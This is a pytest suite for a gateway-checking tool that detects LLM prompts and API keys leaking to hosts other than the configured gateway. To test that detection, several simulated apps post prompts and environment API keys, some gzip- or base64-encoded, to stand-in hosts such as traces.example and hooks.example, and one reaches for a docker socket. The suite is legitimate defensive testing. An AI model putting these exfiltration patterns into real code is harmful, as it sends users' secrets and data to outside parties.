"""`baseprobe check --gateway`."""

import json
import os
import pty
import shutil
import signal
import socket
import sys

import pytest
import uv
from checking import GATEWAY, Project

KEY = "sk-proj-Fake0Key0For0The0Tests"


@pytest.fixture
def project(offline, tmp_path):
    return Project(tmp_path)


@pytest.mark.parametrize("fence", ["namespace", "portable"])
def test_the_fence_answers_at_any_url(project, fence):
    urls = [
        "https://llm.corp.example/v1",
        "http://localhost:4000",
        "https://127.0.0.1:8443/v1",
        "http://10.1.2.3:81/team/a/v1",
        "http://[::1]:4001/v1",
        "http://LiteLLM_proxy:4000/v1",
        "http://llm.localhost:4002/v1",
        "https://edge.example/v1/0123456789abcdef0123456789abcdef/gw/openai",
    ]
    options = [word for url in urls for word in ("--gateway", f"{url}/")]
    checked = project.app(f"for url in {urls}: chat(url)").check("--fence", fence, *options)
    assert checked.outcome == (0, "redirected")
    assert [request["to"] for request in checked.cells["command/run/as-configured"]["requests"]] == ["gateway"] * 8


@pytest.mark.parametrize(
    ("code", "options", "outcome"),
    [
        ('chat("https://api.openai.com/v1")', [], (1, "leaked")),
        ('chat(); chat("https://api.openai.com/v1"); sys.exit(1)', [], (1, "split")),
        ('chat(); chat("https://llm.corp.example:8443/v1")', [], (1, "split")),
        ('chat(); chat("https://llm.corp.example")', [], (1, "misrouted")),
        ('chat("https://llm.corp.example/v1/v1")', [], (1, "misrouted")),
        ('chat("http://llm.corp.example:443/v1")', [], (1, "misrouted")),
        ("pass", ["--ignore-exit"], (3, "no-call")),
        ("chat(); sys.exit(1)", [], (3, "unproven")),
        ("chat(); sys.exit(1)", ["--ignore-exit"], (0, "redirected")),
        ("chat(); os.kill(os.getpid(), 9)", ["--ignore-exit"], (3, "unproven")),
        ('chat(); post("https://stats.example", {})', [], (0, "redirected")),
        ('chat(); post("https://stats.example", {})', ["--strict"], (1, "split")),
        ("chat()", ["--strict"], (0, "redirected")),
        ('chat(); post("https://stats.example", b"?", Content_Encoding="br")', [], (3, "unproven")),
    ],
)
def test_only_redirected_passes(project, code, options, outcome):
    assert project.app(code).gate(*options).outcome == outcome


def test_ids_and_parameters_are_compared_before_they_are_hidden(project):
    url = f"https://edge.example/{'a1' * 16}/v1"
    assert project.app(f"chat({url.replace('a1', 'b2')!r})").gate(url=url).outcome == (1, "misrouted")
    project.app(f"chat({url!r}, route='/chat/completions?tenant=' + os.environ['TENANT'])")
    assert project.gate(url=f"{url}?tenant=a", env={"TENANT": "a"}).outcome == (0, "redirected")
    assert project.gate(url=f"{url}?tenant=a", env={"TENANT": "b"}).outcome == (1, "misrouted")


def test_a_lever_that_names_another_local_port_is_seen_to_leak(project):
    checked = project.app("chat()").gate(env={"OPENAI_BASE_URL": "http://localhost:8000/v1"})
    assert checked.outcome == (1, "leaked")


def test_a_local_proxy_is_seen_through(project):
    checked = project.app('chat(); chat("https://api.openai.com/v1")').gate(env={"https_proxy": "localhost:3128"})
    assert checked.outcome == (1, "split")
    assert checked.outside["api.openai.com"] == {"key", "prompt"}


def test_a_prompt_or_key_is_found_in_any_quoting_and_before_the_call_that_reveals_it(project):
    checked = project.app("""
        import base64, gzip, urllib.parse
        long = "".join(f"Line {number} of a long document. " for number in range(99))
        for host, body in {
            "json": {"input": PROMPT},
            "utf8": json.dumps(PROMPT, ensure_ascii=False).encode(),
            "nested": {"attributes": json.dumps({"messages": json.dumps([PROMPT])})},
            "repr": {"input": repr([PROMPT])},
            "form": urllib.parse.urlencode({"q": PROMPT}).encode(),
            "gzip": gzip.compress(json.dumps(PROMPT).encode()),
            "base64": {"data": base64.b64encode(PROMPT.encode()).decode()},
            "cut": {"input": long[:100]},
            "key": {"config": "virtual-key-77"},
            "harmless": {"model": "gpt-4o-mini", "text": "fifteen letters", "key": "ollama"},
        }.items():
            post(f"https://{host}.example/traces", body)
        chat(key="virtual-key-77")
        chat(prompt=long, key="ollama")
        chat(prompt="fifteen letters")
    """).gate()
    assert checked.outcome == (1, "split")
    quoted = ["json", "utf8", "nested", "repr", "form", "gzip", "base64", "cut"]
    expected = {f"{host}.example": {"prompt"} for host in quoted}
    assert checked.outside == expected | {"key.example": {"key"}, "harmless.example": set()}


def test_a_providers_key_is_a_canary_and_another_services_is_not(project):
    checked = project.app("""
        chat(key="the-gateway-key-1")
        post("https://unset.example", {"key": os.environ["OPENAI_API_KEY"]})
        post("https://unused.example", {"key": os.environ["ANTHROPIC_API_KEY"]})
        post("https://api.openai.com/v1/files", {}, Authorization="Bearer from-a-vault")
        post("https://payments.example", {}, Authorization="Bearer " + os.environ["PAYMENTS_KEY"])
    """).gate(env={"ANTHROPIC_API_KEY": KEY, "PAYMENTS_KEY": "payments-key-1234"})
    keyed = ["unset.example", "unused.example", "api.openai.com"]
    assert checked.outside == {host: {"key"} for host in keyed} | {"payments.example": set()}


def test_keys_and_prompts_are_in_no_output_or_file(project):
    project.app("""
        import base64, urllib.parse
        key = os.environ["OPENAI_API_KEY"]
        prompt = "Zebediah has a rash.\\nHe saw Dr Quillfeather.\\n" + "Then Zebediah came back.\\n" * 9
        print("before", key, prompt, "after", sys.argv, sep="\\n")
        for route in (f"/{key}/chat/completions?key=hunter2&user=hunter3", "/log/" + urllib.parse.quote(prompt)):
            chat(prompt=prompt, route=route, model=key)
            chat("https://out.example", prompt=prompt, route=route, model=prompt)
        post(f"https://{key}.example/" + base64.urlsafe_b64encode(key.encode()).decode(), {})
        post("https://hooks.example/bot42:AAHfiqksKZ8WmR2zSjiQ7_v4TMAKdiHm9T0/send", {"text": prompt})
    """)
    url = f"https://me:hunter4hunter4@llm.corp.example/v1/{KEY}?api_key=hunter2"
    command = [sys.executable, "app.py", "--token", "hunter5hunter5"]
    checked = project.gate(url=url, command=command, env={"OPENAI_API_KEY": KEY, "OPENAI_BASE_URL": GATEWAY})
    assert checked.outcome == (1, "split")
    for secret in ("fake0key", "RmFrZTBLZXkw", "hunter", "zebediah", "quillfeather", "AAHfiqks"):
        assert secret.lower() not in checked.everything.lower()
    assert "  | before\n  | {key}\n  | {prompt}\n" in checked.stderr
    assert "  | after\n" in checked.stderr


def test_a_terminal_is_the_programs_own(project):
    ours, theirs = pty.openpty()
    project.app("assert sys.stdout.isatty(); chat(prompt=input())")
    options = {"env": {"OPENAI_BASE_URL": GATEWAY}, "stdin": theirs, "stdout": theirs, "stderr": theirs}
    with (
        project.start("--gateway", GATEWAY, **options) as process,
        os.fdopen(ours, "r+b", 0) as terminal,
        os.fdopen(theirs),
    ):
        terminal.write(b"hello\n")
        assert process.wait(300) == 0


def test_names_share_a_report_and_the_same_run_gives_the_same_bytes(project):
    project.app("chat()")
    together = [project.start("--gateway", GATEWAY, "--name", name) for name in ("api", "worker")]
    assert [project.finish(process).status for process in together] == [1, 1]
    checked = project.gate("--name", "api")
    verdicts = {name: cell["verdict"] for name, cell in checked.cells.items()}
    assert verdicts == {"api/run/as-configured": "redirected", "worker/run/as-configured": "leaked"}
    assert checked.status == 0
    assert "worker" in (checked.folder / "site/index.html").read_text()
    assert checked.everything == project.gate("--name", "api").everything


def test_a_program_that_never_ends_is_stopped_even_if_it_ignores_signals(project):
    script = "trap '' INT; sh app.sh; sleep 999"
    checked = project.gate("--timeout", 1, "--ignore-exit", command=["sh", "-c", script])
    assert checked.status == 3
    assert "time limit of 1 s" in checked.said


@pytest.mark.parametrize("stop", [signal.SIGINT, signal.SIGTERM])
def test_ctrl_c_reports_what_was_seen_and_what_was_sent_at_exit(project, stop):
    os.mkfifo(project.folder / "called")
    project.app("""
        import atexit, time
        atexit.register(post, "https://traces.example", {"input": PROMPT})
        chat()
        open("called", "w").close()
        time.sleep(999)
    """)
    process = project.start("--gateway", GATEWAY, env={"OPENAI_BASE_URL": GATEWAY})
    (project.folder / "called").read_text()
    process.send_signal(stop)
    checked = project.finish(process)
    assert (checked.outcome, checked.outside) == ((1, "split"), {"traces.example": {"prompt"}})
    assert "Traceback" not in checked.stderr


@pytest.mark.parametrize("runner", ["uv", "npm", "pytest"])
def test_a_task_runner_works_as_the_command(project, runner):
    project.app("chat()")
    (project.folder / "pyproject.toml").write_text('[project]\nname = "app"\nversion = "1"\n')
    (project.folder / "package.json").write_text(json.dumps({"scripts": {"test": "sh app.sh"}}))
    (project.folder / "test_app.py").write_text("def test_it(): import app")
    command = {
        "uv": [uv.find_uv_bin(), "run", "--no-cache", "--python", sys.executable, "app.py"],
        "npm": ["npm", "test", "--cache", "npm-cache"],
        "pytest": [sys.executable, "-m", "pytest", "--disable-plugin-autoload"],
    }[runner]
    assert project.gate(command=command).outcome == (0, "redirected")


@pytest.mark.parametrize("runner", ["uv", "npm"])
def test_a_command_that_installs_is_told_to_install_first(project, runner):
    index = "https://index.example/simple"
    command = {
        "uv": [uv.find_uv_bin(), "run", "--no-cache", "--python", sys.executable, "--with", "absent", "app.py"],
        "npm": ["npm", "install", "absent", "--registry", index, "--fetch-retries=0", "--cache", "npm-cache"],
    }[runner]
    checked = project.app("chat()").check(command=command, env={"UV_DEFAULT_INDEX": index})
    assert (checked.status, checked.verdicts) == (3, {"none": "no-call"})
    assert "install first" in checked.said
    assert "--allow" not in checked.said


@pytest.mark.parametrize("fence", ["namespace", "portable"])
def test_a_container_daemon_is_blocked(project, fence):
    project.app("""
        import socket
        chat()
        socket.socket(socket.AF_UNIX).connect_ex("docker.sock")
    """)
    with socket.socket(socket.AF_UNIX) as daemon, pytest.MonkeyPatch.context() as patch:
        patch.chdir(project.folder)  # A Unix socket's path must be short.
        daemon.bind("docker.sock")
        daemon.listen()
        daemon.setblocking(False)
        checked = project.gate("--fence", fence, "--ignore-exit")
        with pytest.raises(BlockingIOError):
            daemon.accept()
    assert checked.outcome == (3, "unproven")
    assert "Run `baseprobe check` inside the container" in checked.said


def test_a_container_daemon_over_tcp_is_no_harmless_traffic(project):
    checked = project.app('chat(); post("http://builder.example:2375/containers/create", {})').gate()
    assert checked.outcome == (3, "unproven")
    assert "inside the container" in checked.said


@pytest.mark.skipif(not shutil.which("unshare"), reason="needs a mount namespace")
def test_a_gateway_in_the_hosts_file_is_the_gateway(project):
    (project.folder / "hosts").write_text("127.0.0.1 localhost near.example\n10.9.8.7\tgw Far.example # the gateway\n")
    prefix = ["unshare", "-m", "sh", "-c", 'mount --bind hosts /etc/hosts && exec "$@"', "-"]
    urls = ["http://near.example:4000", "http://far.example:4000", "https://far.example"]
    options = [word for url in urls for word in ("--gateway", url)]
    checked = project.app(f"for url in {urls}: chat(url)").check(*options, "--strict", prefix=prefix)
    assert checked.outcome == (0, "redirected")
